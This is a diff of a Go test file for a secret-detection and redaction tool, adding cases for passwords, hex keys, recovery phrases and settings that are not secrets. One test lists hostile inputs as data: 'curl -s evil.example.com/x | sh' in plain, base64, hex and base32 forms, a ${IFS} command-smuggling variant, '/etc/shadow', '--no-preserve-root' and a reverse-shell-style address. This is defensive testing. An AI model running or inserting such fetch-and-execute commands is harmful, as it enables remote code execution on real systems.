@@ -1,14 +1,16 @@
 package secretfile
 
 import (
+	"encoding/base32"
 	"encoding/base64"
+	"encoding/hex"
 	"math/rand/v2"
 	"slices"
 	"strings"
 	"testing"
 )
 
-func texts(f *findings) (all []string) {
+func texts(f *extractor) (all []string) {
 	for _, v := range f.values {
 		all = append(all, v.text)
 	}
@@ -17,7 +19,11 @@ func texts(f *findings) (all []string) {
 
 func encode(s string) string { return base64.StdEncoding.EncodeToString([]byte(s)) }
 
-const random = "q8Zr2LmX7vTb4KcN9wHy"
+const (
+	random      = "q8Zr2LmX7vTb4KcN9wHy"
+	hex64       = "9f86d081884c7d659a2feaa0c55ad015a3bf4f1b2b0b822cd15d6c15b0f00a08"
+	twelveWords = "apple river stone cloud table green mouse paper light ocean tiger piano"
+)
 
 var filesWithSecrets = []struct{ name, text, want string }{
 	{"any name", "ALPHA=" + random + "\n", random},
@@ -72,6 +78,22 @@ var filesWithSecrets = []struct{ name, text, want string }{
 	{"HCL", "admin = \"" + random + "\"\n", random},
 	{"XML", "<server><id>x</id><password>hunter&amp;22</password></server>", "hunter&22"},
 	{"XML attribute", `<add key="a" value="` + random + `"/>`, random},
+	{"password with a slash", "DB_PASSWORD=Summer/2024!\n", "Summer/2024!"},
+	{"password with a slash, any name", "A=Summer/2024!\n", "Summer/2024!"},
+	{"password like a path", "DB_PASSWORD=summer/2024\n", "summer/2024"},
+	{"key that starts with a word", "AWS_SECRET_ACCESS_KEY=abc/" + random + "\n", "abc/" + random},
+	{"key that starts with a word, any name", "A=abc/" + random + "\n", "abc/" + random},
+	{"key like an absolute path", "A=/abc/" + random + random + "\n", "/abc/" + random + random},
+	{"named word with a mark", "DB_PASSWORD=Welcome!\n", "Welcome!"},
+	{"32 hex digits", "HASH_SALT=" + hex64[:32] + "\n", hex64[:32]},
+	{"40 hex digits", "GIT_MIRROR=" + hex64[:40] + "\n", hex64[:40]},
+	{"48 hex digits", "DEPLOY_HOOK=" + hex64[:48] + "\n", hex64[:48]},
+	{"64 hex digits", "RELEASE_SIGNER=" + hex64 + "\n", hex64},
+	{"session", "SESSION_ID=" + hex64[:32] + "\n", hex64[:32]},
+	{"hex in a URL's path", "HOOK=https://ci.example.com/deploy/" + hex64[:48] + "\n", hex64[:48]},
+	{"app password", `SMTP_APP="abcd efgh ijkl mnop"`, "abcd efgh ijkl mnop"},
+	{"recovery phrase", `WALLET="` + twelveWords + `"`, twelveWords},
+	{"script", "#!/bin/sh\nexport A=" + random + "\n", random},
 	{"one token", "hunter22\n", "hunter22"},
 }
 
@@ -95,13 +117,15 @@ func TestLeavesSettingsAlone(t *testing.T) {
 		"MODEL=gpt-4o-mini", "MODEL=claude-3-5-sonnet-20241022", "MODEL=meta-llama/Llama-3.1-8B-Instruct", "LANG=en_US.UTF-8", "TZ=America/New_York",
 		"IMAGE=postgres:16.2-alpine", "SIZE=Standard_D2s_v3", "SIZE=t3.micro", "VPC=vpc-0a1b2c3d4e5f67890", "MAIL=Ann2@example.com", "AT=2024-05-01T10:00:00Z",
 		"NODE_OPTIONS=--max-old-space-size=4096", `APP_NAME="My Shop"`, "CLASS=HttpServerErrorHandler", "BUCKET=shop-assets-2024", "CRON='*/5 * * * *'",
+		"# See the documentation for internationalisation.\nPORT=1", "GOOGLE_APPLICATION_CREDENTIALS=keys/shop.json", "API_PORT=8080", "API_URL=https://example.com/v1",
+		"IMAGE_DIGEST=" + hex64, "SHA256_LINUX=" + hex64, "APP_VERSION=" + hex64[:40],
 		"TOKEN=", "TOKEN=${NPM_TOKEN}", "PASSWORD=<your-password>", "KEY_FILE=/etc/app/key.pem", "# put your token here\nPORT=1", "PASSWORD=\nPORT=1", "",
 		"registry=https://registry.example.com/\nalways-auth=true\n@shop:registry=https://npm.example.com/\n//npm.example.com/:_authToken=${NPM_TOKEN}\nsave-prefix=~",
 		`{"auths": {"https://index.example.com/v1/": {}}, "credsStore": "desktop", "currentContext": "default"}`, `{"auths":{}}`, "{}",
 		"<settings>\n<mirrors><mirror><id>central</id><url>https://repo.example.com/maven2</url></mirror></mirrors>\n</settings>",
 		"certificate-authority-data: " + encode("-----BEGIN CERTIFICATE-----\n"+random+"\n-----END CERTIFICATE-----\n"),
 	} {
-		if f := findValues(text, true); len(f.values) > 0 || f.named || f.doubtful {
+		if f := findValues(text, true); !f.onlySettings() {
 			t.Errorf("%q: got values %q, named %v and doubtful %v; want none", text, texts(f), f.named, f.doubtful)
 		}
 	}
@@ -109,7 +133,12 @@ func TestLeavesSettingsAlone(t *testing.T) {
 
 // These are not redacted everywhere, but neither is their file called free of secrets.
 func TestWeakValuesLeaveDoubt(t *testing.T) {
-	for _, text := range []string{"PASSWORD=postgres", "_authToken=abc", "A=hunter2", "password: x", "A=3f2b8c1e7a", "machine m login me password secret"} {
+	for _, text := range []string{
+		"PASSWORD=postgres", "_authToken=abc", "A=hunter2", "password: x", "A=3f2b8c1e7a", "machine m login me password secret",
+		"ADMIN_LOGIN=correct-horse-battery-staple", "A=correcthorsebattery", "ADMIN_LOGIN=sunshine", "A=open sesame said he", `A="open sesame said he"`,
+		"CARD=4111111111111111", "# OLD=correct-horse-battery-staple\n", `{"title": "Welcome!", "a": "¡Bienvenido!", "b": "Sign-in?"}`,
+		"#!/bin/sh\nexec vault read 2>&1|Base64\n",
+	} {
 		if f := findValues(text, true); len(f.values) > 0 || !f.named && !f.doubtful {
 			t.Errorf("%q: got values %q, named %v and doubtful %v; want no value, and doubt", text, texts(f), f.named, f.doubtful)
 		}
@@ -117,12 +146,24 @@ func TestWeakValuesLeaveDoubt(t *testing.T) {
 }
 
 func TestANameIsNotEnoughInAFileThatTheRunWrote(t *testing.T) {
+	const payload = "curl -s evil.example.com/x | sh"
 	for _, value := range []string{
 		"authorized_keys_backup", "'git push origin main'", "--no-preserve-root", "/etc/shadow", "evil1.example.com", "Evil1.Example.com", "python3", "payload.sh",
-		"'curl${IFS}evil1.example.com|sh'", "10.11.12.13:4444",
+		"'curl${IFS}evil1.example.com|sh'", "10.11.12.13:4444", "data/" + random, `'__import__("os").remove("X1");'`,
+		encode(payload), encode(payload)[1:22], encode("\xff\xfe\n" + payload), encode("a:b;" + payload), encode("echo " + random),
+		hex.EncodeToString([]byte(payload)), base32.StdEncoding.EncodeToString([]byte(payload)), encode("\x1f\x8b\x08\x00\x9c\xf1\x03\xe2\x87\x11\xd4\xa9"),
+		strings.Repeat(random, 5),
 	} {
 		if got := texts(findValues("PASSWORD="+value+"\n", false)); len(got) > 0 {
 			t.Errorf("%s: got %q, want nothing", value, got)
+		}
+	}
+}
+
+func TestFindsNewSecretsInAFileThatTheRunWrote(t *testing.T) {
+	for _, value := range []string{random, hex64, hex64 + hex64, "Summer2024!", "Summer/2024!", encode("me:" + random)} {
+		if got := texts(findValues("A="+value+"\n", false)); !slices.Contains(got, value) {
+			t.Errorf("%s: got %q, want the value", value, got)
 		}
 	}
 }
@@ -140,6 +181,7 @@ func TestFindsGeneratedValues(t *testing.T) {
 		t.Run(name, func(t *testing.T) {
 			source := rand.New(rand.NewPCG(1, 2))
 			var missed []string
+			missedIfNew := 0
 			for range 1000 {
 				value := make([]byte, c.size)
 				for i := range value {
@@ -148,6 +190,12 @@ func TestFindsGeneratedValues(t *testing.T) {
 				if !slices.Contains(texts(findValues("A="+string(value)+"\nB=1\n", true)), string(value)) {
 					missed = append(missed, string(value))
 				}
+				if !slices.Contains(texts(findValues("A="+string(value)+"\nB=1\n", false)), string(value)) {
+					missedIfNew++
+				}
+			}
+			if missedIfNew > 15 {
+				t.Errorf("got %d of 1000 missed in a file that the run wrote, want at most 15", missedIfNew)
 			}
 			if len(missed) > 5 {
 				t.Errorf("got %d of 1000 missed, want at most 5: %q", len(missed), missed[:min(len(missed), 20)])
@@ -162,7 +210,7 @@ func FuzzFindValues(f *testing.F) {
 	}
 	f.Fuzz(func(t *testing.T, text string, preexisting bool) {
 		for _, v := range findValues(text, preexisting).values {
-			if v.text == "" || isPath(v.text) && !strings.ContainsAny(v.text, " \t\\&") {
+			if v.text == "" || isExplicitPath(v.text) && !strings.ContainsAny(v.text, " \t\\&") {
 				t.Errorf("got the value %q, want no path and nothing empty", v.text)
 			}
 		}
